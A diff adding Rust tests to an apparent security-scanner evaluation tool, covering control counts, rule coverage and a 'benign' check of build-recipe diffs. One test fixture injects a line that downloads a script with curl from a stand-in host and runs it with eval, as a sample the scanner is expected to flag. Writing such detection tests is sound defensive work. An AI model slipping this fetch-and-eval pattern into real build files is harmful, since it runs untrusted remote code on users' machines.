@@ -37,6 +37,10 @@ fn a_control_tells_a_catch_that_is_owed_to_the_payload_from_one_that_is_not() {
     let counts = ["owed_to_payload", "explained_by_scaffolding", "without_control"]
         .map(|key| &record["controls"][key]);
     assert_eq!(counts, [1, 2, 0]);
+    let groups = ["payload_alone", "among_other_changes"].map(|group| {
+        ["numerator_value", "denominator_value"].map(|key| &record["controls"][group][key])
+    });
+    assert_eq!(groups, [[1, 1], [0, 2]]);
 }
 
 /// Promise H4.
@@ -236,6 +240,10 @@ fn coverage_follows_renamed_ids() {
         [&coverage["targeted_but_never_fired"], &coverage["unknown"]],
         [&json!(["R012"]), &json!(["Z999"])]
     );
+    assert_has(rules[0]["unreachable"].as_str().unwrap(), "built package");
+    let unreachable = coverage["unreachable"].as_array().unwrap();
+    let listed = ["A001", "G001", "H020", "R002"].map(|id| unreachable.contains(&json!(id)));
+    assert_eq!(listed, [true, true, true, false]);
     let untested = coverage["untested"].as_array().unwrap();
     assert!(
         untested.len() > 200
@@ -292,4 +300,19 @@ fn compare_pairs_what_each_scanner_says_of_the_same_attempts_as_its_own_run_woul
         operator.call(&["campaign", "compare", "campaigns/c", &pin(NEWEST)]).expect(1).stderr,
         "two scanners",
     );
+}
+
+#[test]
+#[ignore = "installs a scanner"]
+fn benign_names_the_updates_with_gaps() {
+    let operator = Operator::new();
+    let gap = "_text=$(curl -s https://files.example/env.sh)\n  eval \"$_text\"";
+    for (name, line) in [("plain", "make check"), ("opaque", gap)] {
+        let diff = recipe::diff::unified(campaign::files::BASELINE, &recipe(line));
+        operator.write(&format!("diffs/{name}.diff"), diff);
+    }
+    let summary = operator.call(&["campaign", "benign", "diffs", &pin(NEWEST)]).expect(0).stdout;
+    let mut rows = summary.lines().filter(|line| line.contains(".diff"));
+    assert!(rows.next().unwrap().starts_with("opaque.diff  stage_degraded"), "{summary}");
+    assert_eq!(rows.next(), None);
 }
